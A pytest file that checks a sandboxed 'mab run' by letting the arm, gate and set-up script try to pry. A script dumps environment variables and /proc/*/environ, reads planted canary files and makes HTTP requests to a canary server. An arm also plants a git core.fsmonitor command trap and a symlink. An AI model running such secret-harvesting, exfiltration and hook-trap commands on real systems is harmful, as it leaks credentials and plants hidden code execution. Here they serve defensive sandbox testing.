"""A whole `mab run` in which the arm, the gate and the set-up script all pry."""

import json

import pytest

from tests.sandbox.site import get, serving
from tests.support.repos import git, mab, make_repo, write_files


@pytest.mark.extended
def test_nothing_that_a_run_executes_finds_a_canary_or_leaves_a_trap(tmp_path):
    repo, data = tmp_path / "repo", tmp_path / "data"
    with serving("canary-server") as server:
        url = f"http://{server.host}/"
        pry = f"""
            env; cat /proc/*/environ {tmp_path}/planted {data}/planted {data}/sandbox/workspaces/*/repo/planted
            {get(url)}; {get(url, "$http_proxy")}; echo pried
        """
        looks = "bash pry.sh > ~/loot 2>&1; grep -q ^pried ~/loot && ! grep -a canary- ~/loot"
        trap = f"git config core.fsmonitor 'touch {tmp_path}/sprung'; ln -s {tmp_path}/planted link"
        arms = [
            {"name": "prying", "command": f"sleep 0.5; {looks} && touch done; {trap}"},
            {"name": "rival", "command": "echo canary-rival > planted; sleep 1; rm planted"},
        ]
        make_repo(repo, {"pry.sh": pry})
        task = {"id": "1", "description": "Add the file.", "criterion": "test -f done"}
        inputs = {
            "config": json.dumps({"setup": [looks], "gate": [looks], "routing": "race", "arms": arms}),
            "design": "# Add a file\n",
            "prd": json.dumps({"tasks": [task]}),
        }
        write_files(tmp_path, inputs | {"planted": "canary-host", "data/planted": "canary-data"})
        options = [f"--{name}={tmp_path / name}" for name in ("repo", *inputs)]
        done = mab("run", *options, "--json", env={"MAB_DATA_DIR": str(data), "A_KEY": "canary-environment"})
    assert done.returncode == 0, done.stderr + done.stdout
    result = json.loads(done.stdout)
    assert result["winner"] == "prying"
    assert git(repo, "diff", "--name-only", "main", result["branch"]).split() == ["done", "link"]
    assert server.requests == [] and not (tmp_path / "sprung").exists()
    assert f"Refused, as not in MAB_SANDBOX_HOSTS: {server.host}" in done.stderr
    assert list((data / "sandbox/workspaces").iterdir()) == []
